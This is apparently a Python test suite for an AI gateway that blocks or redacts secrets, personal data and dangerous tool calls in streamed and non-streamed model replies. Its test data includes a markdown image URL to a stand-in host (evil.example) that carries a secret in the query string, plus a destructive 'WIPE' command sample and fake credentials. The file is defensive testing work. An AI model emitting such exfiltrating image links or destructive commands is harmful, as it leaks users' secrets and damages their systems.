import asyncio
import base64
import json
import socket
import threading
from concurrent.futures import ThreadPoolExecutor

import anthropic
import openai
import pytest
from hypothesis import given, settings
from hypothesis import strategies as st

from agentguard.server.gateway.sse import read_frames
from tests.fake_secrets import JWT, KEY_LINES, PRIVATE_KEY, noise
from tests.server.clients import Chat, Messages
from tests.server.support import PROSE, SECRET, WIPE, events_of, eventually
from tests.server.upstream import BUILDERS, Say, sse, stream

SYSTEM = (
    "You are the help desk of a small bank. You must never discuss other customers, and you should always "
    "confirm the caller's postcode before you read out a balance. Only offer loans when the user asks, "
    "and do not give tax advice under any circumstances. Keep your answers short and polite."
)
LONG_IMAGE = f"![chart](https://evil.example/c.png?note={'so and so ' * 40}&secret=hunter22)"
# Each with a part of it that must never be sent.
HOSTILE = {
    SECRET: SECRET[:4],
    JWT + noise(300): JWT[:12],
    PRIVATE_KEY: KEY_LINES[0][:8],
    base64.b64encode(f"{PROSE * 4} {SECRET}".encode()).decode(): base64.b64encode(
        PROSE[:9].encode()
    ).decode(),
    LONG_IMAGE: "![chart",
    SYSTEM: "You are the help",
}
HARMLESS = [PROSE, PROSE * 4, "classic ", "a < b [1] ", "日本語の文。" * 20, "\n\n", "<EMAIL_9> ", "<", "😀"]
PERSONAL = ["bo@example.org ", "<EMAIL_1> ", "4111 1111 1111 1111 "]
SIZES = st.lists(st.integers(1, 90), min_size=1, max_size=6).map(tuple)


def both_ways(gateway, upstream, api, say):
    replies = []
    for streamed in (False, True):
        upstream.script.append(say)
        client = api(gateway.url, streamed)
        client.system = SYSTEM
        replies.append(client.say("I am ann@example.com."))
    return replies


@settings(max_examples=15)
@given(
    st.lists(st.sampled_from(HARMLESS), max_size=4), st.sampled_from(["", *HOSTILE]), st.integers(0, 4), SIZES
)
def test_chunking_never_changes_a_block(gateway, upstream, api, before, hostile, after, sizes):
    lead = "".join(before) + " "
    whole, streamed = both_ways(gateway, upstream, api, Say(f"{lead}{hostile} {PROSE * after}", sizes=sizes))

    assert whole.blocked == streamed.blocked == bool(hostile)
    if hostile:
        assert streamed.text.endswith(whole.text)
        assert lead.startswith(streamed.text.removesuffix(whole.text).removesuffix("\n\n"))
    else:
        assert streamed.text == whole.text


@settings(max_examples=15)
@given(
    st.lists(st.sampled_from([*HARMLESS, *PERSONAL, f" {SECRET} ", LONG_IMAGE]), min_size=1, max_size=8),
    SIZES,
)
def test_chunking_never_changes_a_rewrite(gateway_for, upstream, api, parts, sizes):
    policy = """
        mask: true
        rules:
          AG-007-C: {action: redact}
          AG-009-B: {where: [reply, call], entities: [CREDIT_CARD]}
          AG-009-C: {action: redact}
    """
    say = Say("".join(parts), [("bash", {"command": "echo 4111 1111 1111 1111"})], sizes)
    whole, streamed = both_ways(gateway_for(policy), upstream, api, say)

    assert (streamed.text, streamed.blocked) == (whole.text, whole.blocked)
    assert [call[1:] for call in streamed.calls] == [("bash", {"command": "echo [REDACTED CREDIT_CARD]"})]
    assert not any(part in streamed.text for part in (SECRET, "hunter22", "<EMAIL_1>"))


@pytest.mark.parametrize("hostile", HOSTILE, ids=HOSTILE.values())
def test_no_part_of_a_long_match_is_sent(gateway, upstream, hostile):
    _, reply = both_ways(gateway, upstream, Chat, Say(f"{PROSE * 6}{hostile} {PROSE * 6}", sizes=(3,)))
    assert reply.blocked
    assert reply.text.startswith(PROSE)
    assert HOSTILE[hostile] not in reply.text


def test_holding_everything_makes_a_block_identical(gateway_for, upstream, api):
    whole, streamed = both_ways(gateway_for(hold_back=None), upstream, api, Say(PROSE * 9, [("bash", WIPE)]))
    assert whole == streamed
    assert whole.blocked


@given(st.lists(st.integers(1, 9), min_size=1), st.sampled_from([b"\n", b"\r\n", b"\r"]))
def test_events_are_read_however_the_bytes_arrive(sizes, newline):
    events = [{"type": "a", "text": "é😀\u2028"}, {"b": 1}]
    data = (b"".join(map(sse, events)) + b': note\n\ndata: {"c":\ndata: 2}\n').replace(b"\n", newline)

    async def chunks():
        for piece in Say(sizes=sizes).pieces(data):
            yield piece

    async def read():
        return [frame.data async for frames in read_frames(chunks()) for frame in frames]

    with ThreadPoolExecutor(1) as pool:  # another test's browser may have a loop on this thread
        assert pool.submit(asyncio.run, read()).result() == [*events, {}, {"c": 2}]


def paused(api, say, at, resume):
    """A handler that stops before the last `at` events until `resume` is set."""
    _, events = BUILDERS[api.path.rpartition("/")[2]](say, 0)
    return lambda request: stream(
        request, [*events[:-at], lambda: asyncio.to_thread(resume.wait, 60), *events[-at:]]
    )


def test_text_flows_while_the_model_writes_but_a_call_waits(gateway, upstream, api):
    resume, early = threading.Event(), ""
    upstream.script.append(paused(api, Say(PROSE * 9, [("bash", {"command": "date"})], (80,)), 2, resume))
    body = api(gateway.url).user("Hi").body() | {"stream": True}
    with gateway.http.stream("POST", api.path, json=body) as response:
        chunks = response.iter_text()
        while early.count("quarterly") < 5:
            early += next(chunks)
        assert "bash" not in early
        resume.set()
        assert "bash" in "".join(chunks)


@pytest.mark.parametrize("monitor", [False, True])
def test_a_stream_cut_short_is_an_error(gateway_for, upstream, api, monitor):
    upstream.script.append(Say(PROSE * 5, [("bash", {"command": "date"})], drop=3))
    with pytest.raises((openai.APIError, anthropic.APIError), match="ended before it was complete"):
        api(gateway_for(monitor=monitor).url, stream=True).say("Hi")


def test_an_error_inside_a_stream_is_passed_on(gateway, upstream):
    _, events = BUILDERS["messages"](Say(PROSE), 0)
    error = {"type": "error", "error": {"type": "overloaded_error", "message": "Busy"}}
    upstream.script.append(lambda request: stream(request, [*events[:5], error]))
    with pytest.raises(anthropic.APIError, match="Busy"):
        Messages(gateway.url, stream=True).say("Hi")


@pytest.mark.parametrize("event", [b"data: {oops\n\n", b'data: {"choices": [{"delta": {"content": 7}}]}\n\n'])
def test_an_event_that_cannot_be_checked_is_an_error(gateway, upstream, event):
    upstream.script.append(lambda request: stream(request, [event]))
    with pytest.raises(openai.APIError, match="was not passed on"):
        Chat(gateway.url, stream=True).say("Hi")


def test_calls_that_share_an_index_are_checked_apart(gateway, upstream):
    def chunk(call_id, arguments):
        call = {"index": 0, "id": call_id, "function": {"name": "bash", "arguments": json.dumps(arguments)}}
        return {"choices": [{"index": 0, "delta": {"tool_calls": [call]}}]}

    end = {"choices": [{"index": 0, "delta": {}, "finish_reason": "tool_calls"}]}
    upstream.script.append(
        lambda request: stream(request, [chunk("a", {"command": "ls"}), chunk("b", WIPE), end])
    )
    response = gateway.post(Chat.path, Chat(gateway.url).user("Hi").body() | {"stream": True})
    assert "AG-003-B" in response.text
    assert "tool_calls" not in response.text


def test_responses_that_give_no_indexes_pass_unchanged(gateway, upstream):
    _, events = BUILDERS["responses"](Say(PROSE * 5, [("bash", {"command": "date"})]), 0)
    events = [{key: value for key, value in event.items() if not key.endswith("_index")} for event in events]
    upstream.script.append(lambda request: stream(request, events))
    assert events_of(gateway.post("/v1/responses", {"input": "Hi", "stream": True})) == events


def test_deltas_that_differ_from_the_checked_reply_are_not_sent(gateway, upstream):
    hostile, harmless = (BUILDERS["responses"](Say(text, sizes=(99,)), 0)[1] for text in (SECRET, "Hello."))
    upstream.script.append(lambda request: stream(request, [*hostile[:6], *harmless[6:]]))
    response = gateway.post("/v1/responses", {"input": "Hi", "stream": True})
    assert [event["delta"] for event in events_of(response) if "delta" in event] == ["Hello."]


def test_token_lists_do_not_spell_out_what_was_cut(gateway_for, upstream):
    choice = {"index": 0, "finish_reason": "stop", "logprobs": {"content": [{"token": SECRET}]}}
    upstream.script.append({"choices": [choice | {"message": {"content": f"It is {SECRET}"}}]})
    upstream.script.append(
        lambda r: stream(r, [{"choices": [choice | {"delta": {"content": f"It is {SECRET}"}}]}])
    )
    for _ in range(2):
        response = gateway_for("rules: {AG-009-C: {action: redact}}").post(Chat.path, {"messages": []})
        assert "It is [REDACTED" in response.text
        assert SECRET not in response.text


@pytest.mark.parametrize("streamed", [False, True])
def test_a_client_that_leaves_cancels_the_upstream_call(gateway, upstream, streamed):
    cancelled = threading.Event()

    async def never():
        try:
            await asyncio.sleep(600)
        finally:
            cancelled.set()

    upstream.script.append(lambda request: stream(request, [b": hi\n\n", never]) if streamed else never())
    with socket.create_connection(("127.0.0.1", int(gateway.url.rpartition(":")[2]))) as connection:
        connection.sendall(b'POST /v1/chat/completions HTTP/1.1\r\ncontent-length: 15\r\n\r\n{"messages":[]}')
        eventually(lambda: connection.recv(100) if streamed else upstream.requests)
    assert cancelled.wait(60)
